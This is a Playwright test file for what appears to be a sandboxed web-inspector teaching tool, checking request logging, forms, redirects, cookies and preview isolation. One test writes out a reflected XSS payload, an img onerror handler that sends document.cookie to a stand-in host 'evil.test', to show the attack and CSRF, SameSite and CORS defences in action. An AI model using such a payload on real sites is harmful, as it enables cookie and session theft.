import { readFile } from "node:fs/promises";
import { createServer } from "node:http";
import type { AddressInfo } from "node:net";
import { expect, test } from "@playwright/test";
import {
  address,
  ask,
  history,
  LANGUAGES,
  openPanel,
  openProject,
  panel,
  previewed,
  request,
  turnPreview,
} from "./inspector";
import { button, response } from "./workbench";

for (const language of LANGUAGES) {
  test(`the preview is a browser whose every request goes through the visitor, in ${language}`, async ({ page }) => {
    await openProject(page, language);
    const frame = previewed(page);
    const preview = panel(page, "Preview");
    const listed = await history(page);
    const follow = (role: "link" | "button", name: string) =>
      turnPreview(page, () => frame.getByRole(role, { name }).click());

    await test.step("a page is requested once, and loads what it needs only when it is in view", async () => {
      await openPanel(page, "Console");
      await ask(page, "/page/home/");
      await expect(listed).toHaveCount(1);
      await openPanel(page, "Preview");
      await expect(frame.getByRole("heading")).toHaveCSS("color", "rgb(0, 100, 0)");
      await expect(frame.getByRole("heading")).toHaveCSS("background-image", /^url\("data:image\/svg/);
      await expect(frame.getByRole("img")).toHaveJSProperty("naturalWidth", 12);
      await expect(frame.locator("body")).toContainText(/Script ran at \/page\/home\/.*Module ran/s);
      await expect(listed).toHaveCount(6);
      await expect(request(page)).toContainText("GET /page/home/");
      await expect(page.getByRole("alertdialog")).toBeHidden();
    });

    await test.step("a fragment sends nothing, and a download leaves the page in place", async () => {
      await frame.getByRole("link", { name: "End" }).click();
      await expect(address(page)).toHaveValue("http://example.test/page/home/#end");
      await frame.getByRole("link", { name: "Report" }).click();
      const saved = page.waitForEvent("download");
      await preview.getByRole("button", { name: "Save" }).click();
      expect((await saved).suggestedFilename()).toBe("report.csv");
      expect(await readFile(await (await saved).path(), "utf8")).toBe("a,b\n");
      await expect(listed).toHaveCount(7);
    });

    await test.step("links, redirects, back and forward", async () => {
      await follow("link", "Hop");
      await expect(page.getByRole("list", { name: "Redirect chain" })).toHaveText(
        /302 GET \/hop\/.*200 GET \/page\/home/,
      );
      await expect(address(page)).toHaveValue("http://example.test/page/home/");
      await follow("link", "Forms");
      await expect(request(page)).toContainText(/GET \/page\/forms\/.*Referer: http:\/\/example.test\/page\/home\//s);
      await expect(frame.getByRole("heading")).toHaveText("Forms");
      await button(page, "Back").click();
      await expect(frame.getByRole("heading")).toHaveText("Home");
      await button(page, "Forward").click();
    });

    await test.step("a GET form carries its submitter, and a file input its file", async () => {
      await frame.getByLabel("Search").fill("tea & 茶");
      await follow("button", "Find");
      await expect(address(page)).toHaveValue("http://example.test/echo/?q=tea+%26+%E8%8C%B6&by=title");
      await button(page, "Back").click();
      await frame
        .getByLabel("Attachment")
        .setInputFiles({ name: "a.bin", mimeType: "", buffer: Buffer.from([0, 255, 7]) });
      await follow("button", "Upload");
      await expect(preview).toContainText('"files": ["a.bin:3"]');
      await button(page, "Back").click();
    });

    await test.step("a confirm() holds the form back until it is accepted", async () => {
      await frame.getByRole("button", { name: "Delete" }).click();
      await expect(page.getByRole("alertdialog")).toContainText("Really?");
      await button(page, "OK").click();
      await expect(preview).toContainText(/"POST": "csrfmiddlewaretoken=\w+&action=x"/);
      await button(page, "Back").click();
    });

    await test.step("reloading a POST asks first", async () => {
      const transfers = listed.filter({ hasText: "200 POST /transfer/" });
      await follow("button", "Transfer");
      await expect(frame.getByRole("heading")).toHaveText("Transferred");
      await button(page, "Reload").click();
      await button(page, "Cancel").click();
      await expect(transfers).toHaveCount(1);
      await button(page, "Reload").click();
      await button(page, "Submit again").click();
      await expect(transfers).toHaveCount(2);
    });

    await test.step("scripts have fetch, XMLHttpRequest and document.cookie, but no HttpOnly cookie", async () => {
      await address(page).fill("/page/scripts/");
      await turnPreview(page, () => address(page).press("Enter"));
      const press = (name: string) => frame.getByRole("button", { name }).click();
      const output = frame.getByRole("status");
      await press("XHR");
      await expect(output).toHaveText("200 <h1>Logged in</h1> null");
      await press("Cookies");
      await expect(output).toHaveText(/^\[csrftoken=\w+; theme=dark; size=20\]$/);
      await press("Fetch");
      await expect(output).toHaveText(/^200 PUT \[1\] abc csrftoken=\w+; secret=s3cret; theme=dark; size=20$/);
      await expect(request(page)).toContainText("PUT /echo/");
      await press("Image");
      await expect(output).toHaveText("12 wide");
      await expect(page.getByRole("alertdialog")).toBeHidden();
      await follow("button", "Move");
      await expect(frame.getByText("Query: moved")).toBeVisible();
      await press("Again");
      await expect(listed.filter({ hasText: "/page/scripts/?q=moved" })).toHaveCount(2);
      await expect(listed.last()).toBeInViewport();
    });
  });
}

test("an XSS fires visibly, and a second site shows CSRF, SameSite and CORS at work", async ({ page }) => {
  await openProject(page);
  await ask(page, "/login/");
  await ask(
    page,
    `/page/search/?q=<img src=x onerror="alert(document.cookie);new Image().src='http://evil.test/?'%2Bdocument.cookie">`,
  );
  await expect(page.getByRole("alertdialog", { name: "example.test says" }).getByRole("alert")).toHaveText(
    "theme=dark",
  );
  await expect((await history(page)).filter({ hasText: "http://evil.test/?theme=dark" })).toHaveCount(1);

  await ask(page, "http://evil.test/");
  await previewed(page).getByRole("button", { name: "Read" }).click();
  await expect(page.getByRole("alertdialog", { name: "evil.test says" }).getByRole("alert")).toHaveText("unreadable");
  await button(page, "OK").click();
  await previewed(page).getByRole("button", { name: "Claim" }).click();
  await expect(response(page)).toContainText("403 Forbidden");
  await expect(request(page)).toContainText("Origin: http://evil.test");
  await expect(await openPanel(page, "Cookies")).toContainText(/withheld secret .*SameSite=Lax/);
});

test("an endless loop in a page's script is stopped", async ({ page }) => {
  await openProject(page);
  await ask(page, "/page/scripts/");
  await previewed(page).getByRole("button", { name: "Spin" }).click();
  await expect(await openPanel(page, "Console")).toContainText(
    "A loop in this page ran for 3 seconds and was stopped.",
  );
});

test("a previewed page reaches neither the site, the saved work nor a real server", async ({ page }) => {
  const arrivals: string[] = [];
  const outside = createServer((incoming, outgoing) => {
    arrivals.push(incoming.url ?? "");
    outgoing.writeHead(200, { "Access-Control-Allow-Origin": "*" }).end();
  });
  await new Promise<void>((listening) => outside.listen(0, "127.0.0.1", listening));
  const origin = `http://127.0.0.1:${(outside.address() as AddressInfo).port}`;
  try {
    await openProject(page);
    const site = page.url();
    await ask(page, `/page/escape/?q=${origin}`);
    const outcomes = previewed(page).getByRole("listitem");
    await expect(outcomes).toHaveCount(8);
    await expect(outcomes.filter({ hasText: "reached" })).toHaveCount(0);

    await previewed(page).getByRole("link", { name: "Leave by link" }).click();
    await expect(response(page)).toContainText("400 Bad Request");
    await button(page, "Back").click();
    await previewed(page).getByRole("button", { name: "Leave by script" }).click();
    await expect(panel(page, "Preview")).toContainText("A script tried to leave the preview");

    // The site itself does reach the server, which shows that an escape would have been seen.
    await page.evaluate((url) => fetch(url), `${origin}/from-the-site`);
    expect(arrivals).toEqual(["/from-the-site"]);
    expect(page.url()).toBe(site);
  } finally {
    outside.closeAllConnections();
    outside.close();
  }
});
